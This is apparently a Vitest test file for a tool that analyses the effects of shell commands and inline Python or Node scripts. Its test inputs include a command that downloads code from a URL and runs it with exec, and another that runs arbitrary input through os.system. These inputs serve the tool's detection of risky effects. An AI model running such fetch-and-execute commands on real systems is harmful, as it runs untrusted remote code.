import { spawnSync } from 'node:child_process';
import { readFileSync } from 'node:fs';
import { expect, test } from 'vitest';
import { chainOf } from '../../../relay/rules/committed-steps.ts';
import { effectsIn, project, stepsOf } from './support.ts';

const cases = readFileSync(new URL('../../fixtures/cases/code.txt', import.meta.url), 'utf8')
  .split(/^== /m)
  .slice(1)
  .map((section) => {
    const [heading, ...files] = section.split(/^-- /m);
    for (const file of files) project.write(file.slice(0, file.indexOf('\n')), file.slice(file.indexOf('\n') + 1));
    return heading.split('=>').map((part) => part.trim());
  });

test.each(cases)('%s', (command, effects) => {
  const steps = stepsOf(command);
  expect(effectsIn(steps)).toBe(effects);
  expect(steps.filter(({ opaque }) => opaque)).toEqual([]);
});

test('the chain has the line of the call in each file', () => {
  const step = stepsOf('node s/main.mjs').find(({ paths }) => paths.length > 0);
  expect(chainOf(step, project.world())).toEqual(['node s/main.mjs', 's/main.mjs:3', 's/lib.mjs:4']);
});

test.each([
  ['python3 -c "def f(:"', 'syntax'],
  ['node -e "function ("', 'syntax'],
  [`node -e "${'['.repeat(20_000)}"`, 'syntax'],
  ['python3 -c "import os; os.system(input())"', 'code'],
])('code that cannot be read is opaque: %#', (command, cause) => {
  expect(stepsOf(command)[0].opaque).toBe(cause);
});

test('code that is downloaded and run says so', () => {
  const [step] = stepsOf(`python3 -c "import requests; exec(requests.get('https://example.com').text)"`);
  expect(step.run.codeFrom).toEqual(['fetch']);
});

test('a script that never ends is gone through once', () => {
  project.write(
    'spin.py',
    'import os\ndef f(n):\n    while True:\n        f(n + "x"); f(n + "y")\nf("a")\nos.remove("b")\n',
  );
  expect(effectsIn(stepsOf('python3 spin.py'))).toBe('delete b');
});

test('stripping types writes nothing to stderr', () => {
  const parser = new URL('../../../relay/effects/code/parsers/javascript.ts', import.meta.url);
  const script = `console.log((await import('${parser}')).parseJavaScript('let a: string').isWhole)`;
  const { stdout, stderr } = spawnSync(process.execPath, ['--input-type=module', '-e', script], { env: {} });
  expect([`${stdout}`, `${stderr}`]).toEqual(['true\n', '']);
});
